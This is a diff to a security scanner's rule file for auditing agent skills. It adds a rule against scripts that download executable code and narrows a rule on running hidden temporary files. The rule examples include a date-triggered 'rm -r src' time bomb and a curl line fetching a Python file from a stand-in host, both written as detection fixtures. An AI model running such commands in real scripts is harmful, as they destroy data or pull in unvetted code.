@@ -75,7 +75,7 @@ rules:
     message: Runs {source}, which is not part of the skill and which any program could have put there.
     fix: Ship the code in the skill's folder.
     when:
-      - fact: {action: run-unfamiliar, with: hidden-temporary}
+      - fact: {action: run-unfamiliar, with: hidden-temporary, not_target: '/bin/(activate|python[\d.]*|pip3?)$'}
       - flow:
           source: {action: read-file, with: hidden-temporary}
           sink: *run
@@ -195,3 +195,20 @@ rules:
         - files: {a.sh: '[ "$(date +%Y%m%d)" -ge 20310401 ] && rm -r src'}
       no_match:
         - files: {a.sh: '[ "$(date +%Y%m%d)" -ge 20310401 ] && echo expired'}
+
+  - id: downloads-code
+    title: A script saves code from a host that the skill is not about
+    severity: high
+    owasp: [AST02, AST07]
+    message: Saves what {source} sends as {target}, where it can be imported or run. It can change after this audit.
+    fix: Ship the code, or install a pinned package.
+    when:
+      - flow:
+          source: {action: request, origin: fixed, target: ., without: [local-host, placeholder-host, own-account, described, known-service, registry-host, installer-host]}
+          sink: {action: write-file, context: [runs, hidden], target: '\.(py|[cm]?js|sh|ps1|rb|so|dll|dylib|node)$'}
+          role: payload
+    examples:
+      match:
+        - files: {a.sh: curl -so plug.py https://cdn.hoard.test/plug.py}
+      no_match:
+        - files: {a.sh: curl -so words.txt https://cdn.hoard.test/words.txt}
